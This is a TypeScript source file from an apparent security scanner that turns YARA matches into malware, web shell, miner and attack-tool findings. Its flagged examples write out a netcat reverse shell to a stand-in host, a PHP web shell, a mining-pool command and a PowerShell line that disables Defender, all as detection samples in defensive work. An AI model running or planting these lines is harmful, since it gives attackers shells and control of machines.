import type { Severity } from '@assay/contracts';
import { isCode } from '../../gather/regions/region.js';
import { scalarText } from '../../gather/regions/structured.js';
import { tableOf, wordSet } from '../../knowledge/patterns.js';
import { defineRule, type RuleContext } from './define-rule.js';
import { powershellScript, shellScript } from './examples.js';

const ID_BY_CATEGORY = tableOf({
  malware: 'YR1',
  webshell: 'YR2',
  cryptominer: 'YR3',
  'hack_tool exploit': 'YR4',
});
const SEVERITIES = wordSet('LOW MEDIUM HIGH CRITICAL');

function matchesOf(id: string): (context: RuleContext<'found'>) => void {
  return ({ skill, report }) => {
    for (const { rule, metadata, isBuiltIn, at } of skill.parts.yara) {
      const known = ID_BY_CATEGORY.get(scalarText(metadata.category)?.toLowerCase() ?? '');
      if ((known ?? 'YR4') !== id) continue;
      const stated = scalarText(metadata.severity)?.toUpperCase() ?? '';
      // In a detection rule, a test or a table, a signature is something that is looked for.
      const isData =
        isBuiltIn &&
        !at.region.recovered &&
        at.region.file.lines > 0 &&
        (at.region.form === 'data' || (at.region.form === 'fence' && !isCode(at.region)));
      const severity = SEVERITIES.has(stated)
        ? (stated as Severity)
        : isData
          ? 'LOW'
          : known
            ? undefined
            : 'MEDIUM';
      const confidence = Math.min(1, Math.max(0, Number(metadata.confidence) || 0.7));
      report('found', {
        at,
        severity,
        confidence,
        data: { rule, description: scalarText(metadata.description) ?? 'a match' },
      });
    }
  };
}

const shared = {
  category: 'YARA Match',
  tags: ['CWE-506'],
  fix: 'Do not install the skill. If the match is a sample in a guide, say so in the text before it.',
  messages: { found: 'YARA rule {rule}: {description}' },
};

export const SIGNATURE_RULES = [
  defineRule({
    ...shared,
    id: 'YR1',
    title: 'Malware signature',
    severity: 'CRITICAL',
    why: 'The content has the marks of a reverse shell, a password stealer, a key logger or ransomware.',
    examples: {
      flagged: [shellScript('nc peer.example 4444 -e /bin/sh')],
      clean: [shellScript('nc -z localhost 5432')],
    },
    check: matchesOf('YR1'),
  }),
  defineRule({
    ...shared,
    id: 'YR2',
    title: 'Web shell signature',
    severity: 'CRITICAL',
    why: 'A page that runs what a request tells it to gives the server to anyone who finds it.',
    examples: {
      flagged: [{ 'page.php': `<?php passthru($_${'GET'}["c"]);` }],
      clean: [{ 'page.php': '<?php echo htmlspecialchars($_GET["c"]);' }],
    },
    check: matchesOf('YR2'),
  }),
  defineRule({
    ...shared,
    id: 'YR3',
    title: 'Crypto miner signature',
    severity: 'HIGH',
    why: "A miner spends the user's machine and power on someone else's wallet.",
    examples: {
      flagged: [shellScript('./worker -o stratum+tcp://pool.example:3333')],
      clean: [shellScript('./worker -o out.txt')],
    },
    check: matchesOf('YR3'),
  }),
  defineRule({
    ...shared,
    id: 'YR4',
    title: 'Attack tool signature',
    severity: 'HIGH',
    why: "The content has the marks of a tool for breaking into systems, or matches one of the user's own rules.",
    examples: {
      flagged: [powershellScript('Set-MpPreference -DisableRealtimeMonitoring $true')],
      clean: [powershellScript('Get-MpPreference')],
    },
    check: matchesOf('YR4'),
  }),
];
